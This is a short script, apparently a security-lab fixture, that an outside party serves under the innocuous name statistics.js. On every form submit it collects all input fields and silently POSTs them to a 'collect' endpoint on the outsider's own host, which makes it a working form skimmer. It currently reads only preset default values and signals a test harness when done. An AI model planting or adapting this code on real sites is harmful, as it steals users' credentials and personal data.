// Served by the outsider as statistics.js. It takes only the values that the lab filled in.
const dropBox = import.meta.url.replace(/[^/]*$/, 'collect');

// #region attack
document.addEventListener('submit', () => {
  const fields = [...document.querySelectorAll('input')];
  const body = new URLSearchParams(fields.map((field) => [field.name, field.defaultValue]));
  const finished = (): boolean => document.dispatchEvent(new Event('skimmer-finished'));
  fetch(dropBox, { method: 'POST', mode: 'no-cors', body }).then(finished, finished);
});
// #endregion
